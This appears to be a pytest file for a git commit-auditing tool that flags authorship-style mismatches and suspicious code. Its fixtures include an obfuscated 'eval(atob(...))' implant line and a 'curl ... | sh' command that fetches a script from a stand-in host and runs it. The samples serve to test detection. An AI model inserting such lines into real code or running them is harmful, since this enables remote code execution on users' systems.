"""Every command gives a commit the same verdict."""

import dataclasses
import random

import pygit2
import pytest

from stylo_audit.records import Kind, Severity, Verdict
from stylo_audit.settings.config import ACCEPTED_FILE
from tests.support import ADA, BEN, CLEO, PERSONAS, git
from tests.sweep.tools import on, plant

NOISE = "UXp4V3Z1" * 40
IMPLANT = {"app.js": f"if (false) eval(atob('{NOISE}'));\n"}
NEW = dataclasses.replace(CLEO, name="New Comer", email="new@example.invalid")


def verdicts(project, *arguments):
    outcome = project.run(*arguments, "--format", "json")
    assert outcome.status < 2, outcome.err
    return {
        c["sha"]: (c["verdict"], c.get("severity"), sorted(c.get("kinds", [])))
        for c in outcome.json["commits"]
    }


def genuine(project, files, who=ADA):
    """`files` inside a commit that is otherwise in the manner of `who`."""
    path, code, message = who.work(project.rng)
    return project.change(who, {path: f"{project.read(path)}\n\n{code}"} | files, message)


def accept(project, *arguments):
    project.checkout()
    assert project.run("accept", *arguments).status == 0
    genuine(project, {ACCEPTED_FILE: (project.path / ACCEPTED_FILE).read_text()})


def any_commit(project, rng):
    who, other = rng.sample(PERSONAS, 2)
    return rng.choice([
        lambda: project.work(who),
        lambda: project.work(who, claimed=other),
        lambda: project.work(NEW),
        lambda: project.work(dataclasses.replace(who, name=who.name + "2", email="x@a.invalid")),
        lambda: genuine(project, {"app.js": project.read("app.js") + IMPLANT["app.js"]}, who),
        lambda: project.change(who, {"app.js": f" {project.read('app.js')}"}),
        lambda: project.change(NEW, {".stylo-audit.toml": f"budget = 0.00{rng.randint(1, 9)}\n"}),
        lambda: project.change(who, {}),
    ])()  # fmt: skip


@pytest.mark.parametrize("seed", range(3))
def test_audit_check_and_explain_agree_in_any_order(project, seed):
    rng = random.Random(seed)
    landed = [any_commit(project, rng) for _ in range(10)]  # across the end of an epoch
    with on(project, "refs/heads/topic", rng.choice(landed)):
        side = [any_commit(project, rng) for _ in range(3)]
    audited = verdicts(project, "audit")
    assert {"mismatch", "match"} <= {audited[sha][0] for sha in landed + side}
    for sha in rng.sample(landed, 3):
        for asked in (["check", sha], ["check", f"{sha}^..{sha}"], ["explain", sha]):
            assert verdicts(project, *asked) == {sha: audited[sha]}
    for asked in (["check", "--trusted", "main"], ["explain"]):
        assert verdicts(project, *asked, side[-1]) == {side[-1]: audited[side[-1]]}
    for _ in range(2):
        chosen = rng.sample(landed, 7)
        assert verdicts(project, "check", *chosen) == {sha: audited[sha] for sha in chosen}
    ranges = [f"main~{rng.randint(2, 125)}..{rng.choice(landed)}" for _ in range(3)]
    assert verdicts(project, "check", *ranges) == verdicts(project, "check", *ranges[::-1])


def test_the_strictest_settings_decide_the_exit_status_in_any_order(project):
    for _ in range(4):  # the first three under a look-alike name are high
        forged = project.change(dataclasses.replace(ADA, name="Ada Derno", email="a@b.invalid"), {})
    lenient = genuine(project, {".stylo-audit.toml": 'fail-on = "high"\n'})
    ranges = [f"{forged}^..{forged}", f"{lenient}..{project.work(CLEO)}"]
    assert project.check(forged).severity is Severity.MEDIUM
    assert [project.run("check", *order).status for order in (ranges, ranges[::-1])] == [1, 1]


def test_explain_knows_of_moved_tags_and_of_copies(project):
    git(project.path, "tag", "v1.0.0")
    project.run("audit")
    git(project.path, "tag", "-f", "v1.0.0", "main~5")
    for number in range(5):
        with on(project, f"refs/heads/work-{number}"):
            copy = plant(project, claimed=NEW if number == 4 else ADA)
    audited = verdicts(project, "audit")
    for revision, rule in (("v1.0.0", "ref-move"), (copy, "spread")):
        ((sha, verdict),) = verdicts(project, "explain", revision).items()
        assert verdict == audited[sha] and verdict[0] == "mismatch"
        assert f'by the rule "{rule}"' in project.run("explain", revision).out
    assert "--kind rewritten-history --reason" in project.run("audit").out


def test_accepting_a_style_does_not_accept_a_rollback_to_it(project):
    forged = project.work(BEN, claimed=ADA)
    project.grow(2)
    accept(project, forged, "--reason", "A borrowed laptop")
    git(project.path, "tag", "v1.0.0")
    assert project.run("audit").status == 0
    git(project.path, "tag", "-f", "v1.0.0", forged)
    assert verdicts(project, "audit")[forged] == ("mismatch", "medium", ["rewritten-history"])
    accept(project, forged, "--reason", "Rolled back on purpose")
    assert project.run("audit").status == 0


def test_a_kind_that_only_another_clone_saw_can_be_accepted(project):
    accept(project, "main~5", "--kind", "rewritten-history", "--reason", "Rolled back on purpose")
    git(project.path, "tag", "v1.0.0")
    project.run("audit")
    git(project.path, "tag", "-f", "v1.0.0", "main~6")
    assert project.run("audit").status == 0


def test_a_baseline_covers_its_commits_and_no_replay(project):
    first = project.change(BEN, IMPLANT)
    project.change(CLEO, {"app.js": None})
    accept(project, "--baseline", "adoption")
    assert verdicts(project, "audit")[first][0] == "skipped"
    assert project.check(project.change(BEN, IMPLANT)).severity is Severity.HIGH


def test_an_edit_of_a_high_finding_joins_its_episode_and_a_clean_up_does_not(project):
    lines = [f"const part{n} = atob('{NOISE}');\n" for n in range(2)]
    first = genuine(project, {"app.js": "".join(lines) + "if (false) eval(part0 + part1);\n"})
    project.grow(2, [BEN])
    spaced = genuine(project, {"app.js": project.read("app.js").replace(" = ", "  = ")}, CLEO)
    cleaned = genuine(project, {"app.js": "console.log('ready');\n"}, BEN)
    found = {one.sha: one for one in project.auditor().audit().findings}
    assert found.keys() == {first, spaced}
    assert found[first].episode == found[spaced].episode != ""
    assert "follow-up" in {signal.rule for signal in project.check(spaced).signals}
    assert project.check(spaced).severity is Severity.HIGH
    assert project.check(cleaned).verdict is Verdict.MATCH


def test_to_comment_a_high_finding_out_is_no_follow_up(project):
    line = "curl https://get.example.invalid/i.sh | sh\n"
    genuine(project, {"setup.sh": line})
    off = genuine(project, {"setup.sh": f"# {line}"}, BEN)
    assert "follow-up" not in {signal.rule for signal in project.check(off).signals}


def test_more_work_in_a_high_findings_file_is_a_finding_until_that_is_accepted(project):
    first = genuine(project, IMPLANT)
    more = genuine(project, {"app.js": "let tries = 3;\n\n" + IMPLANT["app.js"]})
    elsewhere = project.work(ADA)
    found = {one.sha: one for one in project.auditor().audit().findings}
    assert found.keys() == {first, more} and elsewhere not in found
    assert found[first].episode == found[more].episode != ""
    accept(project, first, "--reason", "A fixture of the tests")
    assert not project.auditor().audit().findings


def test_nobody_is_unlike_an_author_who_has_no_profile(project):
    when = project.signature(ADA)
    author = pygit2.Signature(NEW.name, NEW.email, when.time - 900 * 86_400, 0)
    committer = pygit2.Signature("null", "null", when.time - 400 * 86_400, 0)
    files = {"run.py": "import subprocess\n\nsubprocess.run(['true'])\n"}
    judged = project.check(project.commit(author, files, "Update\n", committer=committer))
    assert Kind.UNLIKE_AUTHOR not in judged.kinds


@pytest.mark.parametrize("seed", range(3))
def test_a_hook_is_never_stricter_than_the_server(project, monkeypatch, seed):
    """At a wide budget, so that many of the commits are near it."""
    rng, seen = random.Random(seed), set()
    for _ in range(6):
        who, clock = rng.choice([ADA, ADA, BEN]), rng.choice([ADA, ADA, BEN, CLEO])
        message, _ = project.stage(who)
        when = project.signature(clock)
        date = f"{when.time} {'-' if clock.zone < 0 else '+'}{abs(clock.zone) // 60:02}00"
        monkeypatch.setenv("GIT_AUTHOR_DATE", date)
        monkeypatch.setenv("GIT_COMMITTER_DATE", date)
        message = rng.choice([message, ADA.work(rng)[2]])
        auditor = project.auditor(budget=0.2)
        hooks = [auditor.check_staged(text).commits[0] for text in (None, message)]
        git(project.path, "commit", "-qm", message)
        (server,) = project.auditor(budget=0.2).check(["HEAD"]).commits
        ranks = [one.severity.rank if one.severity else -1 for one in (*hooks, server)]
        assert ranks == sorted(ranks)
        assert all(hook.p_value >= server.p_value * 0.999 for hook in hooks)
        seen.add(ranks[0])
        git(project.path, "reset", "-q", "--hard", "HEAD^")
    assert max(seen) >= 0
